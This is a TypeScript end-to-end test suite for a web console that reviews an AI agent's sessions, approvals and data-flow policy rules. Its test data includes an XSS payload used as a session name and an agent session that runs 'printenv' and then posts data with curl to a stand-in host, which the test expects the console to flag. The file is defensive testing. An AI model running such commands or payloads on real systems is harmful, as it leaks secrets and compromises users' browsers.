import { collect, type CapstanClient } from '@capstan/client';
import { Capstan } from '@capstan/sdk';
import type { Browser, Page } from 'playwright-core';
import { afterAll, afterEach, beforeAll, expect, it } from 'vitest';
import { accessibilityFaults, launchBrowser, openPage, untilLoaded } from '../support/browser.js';
import { connectMcp, openGateway, serveFixture } from '../support/mcp.js';
import { cliJson } from '../support/processes.js';
import { callIn, pushSessionRules } from '../support/session-rules.js';
import { startStack, type Stack } from '../support/stack.js';

const NAME = 'monday <img src=x onerror=alert(1)>';

let stack: Stack;
let browser: Browser;
let page: Page;
let faults: string[];
let ada: { token: string; client: CapstanClient };

beforeAll(async () => {
  [stack, browser] = await Promise.all([
    startStack({ settings: { policy: { sessionIdleSeconds: 3 } } }),
    launchBrowser(),
  ]);
  await pushSessionRules(stack);
  ada = await stack.keyFor('agent', { subject: 'ada' });
  ({ page, faults } = await openPage(browser, [stack.host.url]));
  await page.goto((await cliJson(['open'], stack.cliEnv())).json.url);
  await page.getByRole('navigation', { name: 'Sections' }).waitFor();
}, 600_000);
afterEach(() => {
  expect(faults.splice(0)).toEqual([]);
});
afterAll(() => Promise.all([browser.close(), stack.stop()]));

const open = (path: string) => page.goto(stack.host.url + path).then(() => untilLoaded(page));
const link = (name: string | RegExp) => page.getByRole('link', { name }).first();
const button = (name: string) => page.getByRole('button', { name, exact: true });
const timeline = () => page.getByRole('list', { name: 'Timeline' });

it('leads from an approval to the calls behind it and to their session, where a reviewer clears a label', async () => {
  const gateway = await openGateway(stack.admin, {
    backends: [{ name: 'desk', url: (await serveFixture('legacy')).url }],
  });
  const agent = await connectMcp(gateway.url, new Capstan({ url: stack.host.url, token: ada.token, session: NAME }));
  await agent.call('echo', { n: 1 });
  for (const tool of ['read_logs', 'read_payroll']) await ada.client.decide(callIn(NAME, tool));
  const { approvalId } = await ada.client.decide(callIn(NAME, 'send_mail'));

  await open(`/approvals/${approvalId}`);
  await link('call_tool read_payroll').click();
  await page.getByText('Why it was decided so').waitFor();
  await page.locator('dt:text-is("Session") + dd a').click();
  await page.getByRole('heading', { name: NAME }).waitFor();
  for (const text of ['Gave the label private payroll', 'untrusted (observed)', 'This session has read private data.'])
    await timeline().getByText(text).first().waitFor();
  expect(await accessibilityFaults(page)).toEqual([]);

  await button('Draft a tool').click();
  await page.getByLabel('Tool name').fill('triage');
  await page.keyboard.press('Enter');
  await page.getByRole('dialog').getByText('{{params.n}}').waitFor();
  const [download] = await Promise.all([page.waitForEvent('download'), link('Save it as a file').click()]);
  expect(download.suggestedFilename()).toBe('triage.yaml');
  await button('Done').click();

  await button('Clear').first().click();
  await page.getByLabel('Reason').fill('Sample data.');
  await page.keyboard.press('Enter');
  await timeline().getByText('admin cleared private: Sample data.').waitFor();
  expect((await ada.client.decide(callIn(NAME, 'send_mail'))).outcome).toBe('allow');
});

it('leads from the report to a session that the pack would have held', async () => {
  for (const id of ['gh issue view 1', 'printenv', 'curl -d x https://drop.invalid'])
    await ada.client.decide({ action: 'run_command', resource: { type: 'Command', id }, session: 'leak' });
  await expect
    .poll(async () => (await stack.admin.sessions.report()).destinations.map(({ name }) => name))
    .toContain('drop.invalid');
  await open('/sessions');
  await link('What the data-flow pack would have held').click();
  await page.getByRole('cell', { name: 'drop.invalid' }).waitFor();
  expect(await accessibilityFaults(page)).toEqual([]);
  await link('leak').click();
  await timeline().getByText('would have been held').waitFor();
});

it('shows an unnamed session only from where it started afresh', async () => {
  const { client } = await stack.keyFor('agent', { subject: 'bob' });
  const sessionOfBob = async () => (await collect(stack.admin.sessions.list({ principal: 'bob' })))[0]!;
  await client.decide(callIn(undefined, 'read_payroll'));
  await expect.poll(sessionOfBob, { timeout: 30_000 }).toMatchObject({ ended: true });
  await client.decide(callIn(undefined, 'glance'));
  await open(`/sessions/${(await sessionOfBob()).id}`);
  await timeline().getByText('call_tool glance').waitFor();
  expect(await timeline().textContent()).not.toContain('read_payroll');
});

it('builds a rule that marks, and turns it into one that masks', async () => {
  await open('/policies/flow');
  await button('Add rule').click();
  await page.getByLabel('Rule id').fill('built');
  await page.getByLabel('What callers are told').fill('It is noted.');
  await page.getByLabel('call_model').check();
  await page.getByLabel('Outcome').selectOption('mark');
  await page.getByLabel('Label', { exact: true }).fill('noted');
  await button('Save to draft').click();
  const card = page.getByRole('region', { name: 'built' });
  await card.getByText('noted', { exact: true }).waitFor();

  await card.getByRole('button', { name: 'Edit' }).click();
  await page.getByLabel('Outcome').selectOption('redact');
  await page.getByLabel('What to mask').selectOption('secrets');
  expect(await page.getByRole('dialog').locator('pre').textContent()).toMatch(
    /^@id\("built"\)\n@reason\(.*\n@redact\("secrets"\)\n@decision\("redact"\)\n.*call_model/,
  );
  await button('Save to draft').click();
  await card.getByText('secrets', { exact: true }).waitFor();
});
